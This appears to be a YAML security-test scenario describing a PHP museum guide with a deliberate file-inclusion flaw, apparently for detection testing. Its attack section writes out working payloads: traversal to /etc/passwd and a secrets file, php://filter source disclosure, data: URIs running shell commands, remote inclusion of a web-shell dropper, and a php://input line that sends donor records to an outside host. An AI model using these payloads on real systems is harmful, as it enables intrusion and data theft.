title: A museum guide that includes whatever is named as its language
weakness: PHP file inclusion
cwe: 98
closed_by: The guide includes only the language packs on its list, and English for any other name.
split: test
values:
  site: "@{pick('museum', 'exhibits', 'visitguide')}"
  root: "/var/www/@{site}"
  packs: "@{root}/@{pick('lang', 'locale', 'i18n')}"
  data: "/var/lib/@{site}"
  etc: "/etc/@{site}"
  page: "@{pick('guide', 'tour', 'visit')}.php"
  field: "@{pick('lang', 'locale', 'hl')}"
  rooms: "@{number(20, 30)}"
  curator: "@{person()}"
  donor: "@{person()}"
  curator_key: "@{hex(16)}"
  secrets_file: "@{etc}/@{pick('database', 'secrets', 'credentials')}.php"
  secrets: "<?php $db_password = '@{word()}@{hex(8)}';"
  script: "@{word()}.txt"
  blank: "@{word()}@{number(1, 9)}.txt"
  dropped: "@{root}/media/@{word()}.php"
hosts:
  guide:
    accounts: ["@{curator}"]
    copies:
      app/guide.php: "@{root}/@{page}"
      app/desk.php: "@{root}/desk.php"
    files:
      "@{packs}/en.inc": "<?php $welcome = 'Welcome to the galleries';\n"
      "@{packs}/de.inc": "<?php $welcome = 'Willkommen';\n"
      "@{packs}/fr.inc": "<?php $welcome = 'Bienvenue';\n"
      "@{packs}/pt/BR.inc": "<?php $welcome = 'Bem-vindo';\n"
      "@{packs}/es/MX.inc": "<?php $welcome = 'Bienvenidos';\n"
      "@{root}/hours.html": "<p>@{organisation} museum: Tue-Sun 10:00-17:00</p>\n"
      "@{secrets_file}": "@{secrets}\n"
      "@{etc}/kiosk.ini": "idle_seconds=90\nask_password=no\nhome=/@{page}\n"
      "@{data}/guides.txt": "@{curator}:x:tours:10:16:/wing/east\n@{person()}:x:schools:9:13:/wing/west\n"
      "@{data}/attendance.csv": "day,visitors\nsat,@{number(300, 900)}\nsun,@{number(300, 900)}\n"
      "@{data}/donors.csv": "donor,account,gift\n@{donor},@{number(10000000, 99999999)},@{number(5, 90)}00\n"
    setup: |
      mkdir -p @{data}/captions @{data}/guestbook @{root}/media
      cd @{data}/captions
      echo 'Root carving, c. 1840; oak & shell.' >0.txt
      echo 'The Night Watchman (oil on canvas), on loan.' >1.txt
      echo 'Keys, locks, seals etc. from the old town hall.' >2.txt
      echo 'Bronze cat, 12 cm; gift of the friends.' >3.txt
      chown www-data @{data}/guestbook @{root}/media
    services:
      http:
        server: apache-php
        settings: {root: "@{root}", php_ini: allow_url_include = On}
  lender:
    network: outside
    traced: false
    files: {/srv/files/loans.txt: "L-@{number(100, 999)} 'Harbour at dusk' until 30/09\n"}
    services: {http: {server: partner}}
  remote:
    network: outside
    traced: false
    files:
      "/srv/files/@{blank}": "<?php ?>"
      "/srv/files/@{script}": "<?php file_put_contents('@{dropped}', '<?php passthru(\"id\");');"
    services: {http: {server: partner}}
housekeeping: ["@{root}/@{page}", "@{root}/desk.php"]

ordinary:
  opening_hours:
    run: curl -f '@{guide.http.url}/hours.html?week=@{number(1, 52)}'
  first_room:
    run: curl '@{guide.http.url}/@{page}?room=@{number(1, 40)}'
  old_link:
    weight: 0.4
    run: curl @{guide.http.url}/@{pick('media/floorplan.pdf', 'events/summer.html', 'favicon.ico')}
  choose_language:
    look_alike: true
    weight: 3
    vary: {pack: "@{pick('de.inc', 'fr.inc', 'pt/BR.inc', 'es/MX.inc')}"}
    run: &visit >-
      curl '@{guide.http.url}/@{page}?room=@{number(1, 36)}' -G
      @{pick('--data-urlencode', '-b') if ' ' not in pack and ';' not in pack else '--data-urlencode'}
      @{field}=@{pack | quote}
  read_caption:
    look_alike: true
    run: curl -f '@{guide.http.url}/desk.php?task=@{pick('caption', 'audio')}&room=@{number(1, 20)}'
  list_loans:
    look_alike: true
    run: curl -f '@{guide.http.url}/desk.php?task=loans'
  sign_guest_book:
    look_alike: true
    vary:
      text: >-
        @{pick('Loved the maps, coins, etc... back on ' ~ number(1, 28) ~ '/11!',
               'Please include more on the ' ~ word() ~ ' room; the kids didn\'t want to sleep after',
               'Photos of our trip: http://' ~ word() ~ '.example/album.php?id=' ~ number(1, 99),
               'The water filter (room ' ~ number(1, 20) ~ ') is a great resource for schools')}
    run: curl -f @{guide.http.url}/desk.php -d task=comment --data-urlencode text=@{text | quote}
  curator_desk:
    look_alike: true
    weight: 1.5
    run: >-
      curl -f -b curator=@{curator_key}
      '@{guide.http.url}/desk.php?task=@{pick('guides', 'attendance', 'kiosk')}'

attacks:
  find_php_pages:
    summary: Asks for test pages and backups that would show how PHP is set up.
    tactic: reconnaissance
    technique: T1595.003
    vary: {path: "@{pick('phpinfo.php', 'php.ini.bak', '.user.ini', 'config.inc.php.old', '.svn/entries')}"}
    run: curl @{guide.http.url}/@{path}
    sign: "/@{path}"
  include_secrets:
    summary: Includes the file of secrets, which PHP runs, so that nothing of it is printed.
    tactic: initial_access
    technique: T1190
    vary: {pack: "@{'../' * number(4, 6)}@{secrets_file[1:]}"}
    run: *visit
    sign: "@{pack}"
    operation: &opened_secrets {relation: FILE_OPEN, shows: ["file:@{secrets_file}"]}
  run_inline_code:
    summary: Includes a data address whose code starts a silent command.
    tactic: execution
    technique: T1059.004
    vary:
      command: "sleep 0.0@{number(1, 4)}"
      pack: "data:@{pick('//', '')}text/plain,<?php @{pick('exec', 'system', 'shell_exec')}('@{command}');"
    run: *visit
    sign: "@{pack}"
    operation: {relation: PROCESS_EXEC, shows: ["@{command}"]}
  list_accounts:
    summary: Includes the account list, which is printed as text.
    tactic: discovery
    technique: T1087.001
    vary: {pack: "@{pick('../' * number(4, 7), '/', 'file:///')}etc/passwd"}
    run: *visit
    sign: "@{pack}"
    operation: {relation: FILE_OPEN, shows: ["file:/etc/passwd"]}
    consequence: {relation: NET_SEND, shows: ["root:x:0:0"]}
  encode_secrets:
    summary: Includes the file of secrets through a filter, so that its source comes back.
    tactic: credential_access
    technique: T1552.001
    after: [include_secrets]
    vary: {pack: "php://filter/@{pick('', 'read=')}convert.base64-encode/resource=@{secrets_file}"}
    run: *visit
    sign: "@{pack}"
    operation: *opened_secrets
    consequence: {relation: NET_SEND, shows: ["@{(secrets | base64)[:40]}"]}
  include_remote:
    summary: Includes an empty script from a server outside, to learn whether addresses are fetched.
    tactic: command_and_control
    technique: T1071.001
    vary: {pack: "@{remote.http.url}/@{blank}?@{pick('', word(), number(1, 999))}"}
    run: *visit
    sign: "@{pack}"
    operation: &called {relation: NET_CONNECT, shows: ["->@{remote.address}:@{remote.http.port}"]}
  fetch_dropper:
    summary: Includes a script from outside that leaves a PHP page among the media.
    tactic: command_and_control
    technique: T1105
    after: [include_remote]
    vary: {pack: "@{remote.http.url}/@{script}?@{pick('', word(), number(1, 999))}"}
    run: *visit
    sign: "@{pack}"
    operation: *called
    consequence: {relation: FILE_WRITE, shows: ["file:@{dropped}"]}
  send_donors:
    summary: Includes the request's own body, whose code sends the donor list outside.
    tactic: exfiltration
    technique: T1048.003
    after: [run_inline_code]
    vary:
      code: "<?php file('@{remote.http.url}/@{blank}?@{word()}='.urlencode(file('@{data}/donors.csv')[1]));"
    run: >-
      curl '@{guide.http.url}/@{page}?room=@{number(1, 36)}&@{field}=php://input'
      -H 'Content-Type: text/plain' --data-binary @{code | quote}
    sign: php://input
    operation: {relation: FILE_OPEN, shows: ["file:@{data}/donors.csv"]}
    consequence: {relation: NET_SEND, shows: ["=@{donor}%2C"]}
